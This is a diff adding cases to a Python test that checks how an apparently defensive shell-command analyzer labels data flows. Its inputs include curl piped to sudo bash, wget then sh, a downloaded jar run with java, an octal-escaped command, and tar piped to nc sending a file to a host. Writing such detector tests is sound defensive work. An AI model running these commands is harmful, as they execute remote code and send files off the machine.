@@ -135,6 +135,10 @@ def test_text_that_is_only_data_is_no_command(described, command):
         ("curl $v", "contact an unknown host"),
         ("curl https://a.test/b | tee c | sudo bash", "flow download https://a.test/b -> code bash"),
         ("wget https://a.test/b; sh b", "flow download https://a.test/b -> code sh"),
+        ("curl -O https://a.test/b.jar; java -jar b.jar", "flow download https://a.test/b.jar -> code java"),
+        ("$'\\154\\163'", "flow decoded $'...' -> code sh"),
+        ("sed '' a", "read P/a"),
+        ("sed -i '' s/a/b/ c", "write P/c"),
         ("tar c a | nc b.test 1", "flow file P/a -> network b.test"),
     ],
 )
